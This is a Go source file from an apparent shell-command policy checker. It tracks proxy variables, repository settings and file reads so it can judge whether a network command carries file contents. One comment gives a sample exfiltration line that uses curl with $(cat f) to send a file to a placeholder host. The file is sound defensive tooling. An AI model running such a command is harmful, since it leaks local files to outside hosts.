package effect

import (
	"slices"
	"strings"

	"github.com/hooks/hooks/internal/policy/shell"
)

// proxyVariables make most programs send their requests by way of another host.
const proxyVariables = "http_proxy https_proxy all_proxy ftp_proxy"

// maxSurroundings bounds each list of a [surroundings] that is gone through for every command.
const maxSurroundings = 64

// Surroundings are what the rest of a call gives to a command that contacts another machine.
type surroundings struct {
	proxies      []string          // that it sets
	repositories []string          // that it sets for the commands of a forge
	readers      map[*Command]bool // the commands that read a file
	redirected   []string          // the statements whose standard input is a file
}

func surroundingsOf(effects []Effect) surroundings {
	s := surroundings{readers: map[*Command]bool{}}
	for i := range effects {
		switch e := &effects[i]; {
		case e.Kind == Set:
			s.noteVariable(e.Target)
		case e.Kind != Read || e.Guessed:
		case e.By != nil:
			s.readers[e.By] = true
		case e.Source != "":
			s.redirected = append(s.redirected, e.Source)
		}
	}
	return s
}

func (s *surroundings) noteVariable(assignment string) {
	name, value, _ := strings.Cut(assignment, "=")
	switch {
	case value == "":
	case listed(strings.ToLower(name), proxyVariables):
		s.proxies = append(s.proxies, value)
	case !listed(name, "GH_REPO GITLAB_REPO"):
	case len(s.repositories) < maxSurroundings:
		s.repositories = append(s.repositories, value)
	default:
		s.repositories[0] = shell.Unknown
	}
}

// substitutesFile reports whether the words of c hold what a file does, as in curl "a.example/?d=$(cat f)".
func (s *surroundings) substitutesFile(c *Command, source string) bool {
	return slices.ContainsFunc(c.Given, func(given *Command) bool { return s.readers[given] }) ||
		s.redirects(func(statement string) bool { return strings.Contains(source, "("+statement) })
}

// redirectsFile reports whether the command with this source has a file as its standard input.
func (s *surroundings) redirectsFile(source string) bool {
	return s.redirects(func(statement string) bool { return strings.Contains(statement, source) })
}

// redirects reports whether a statement that takes a file as its input fits. Among too many, one may.
func (s *surroundings) redirects(fits func(statement string) bool) bool {
	return len(s.redirected) > maxSurroundings || slices.ContainsFunc(s.redirected, fits)
}
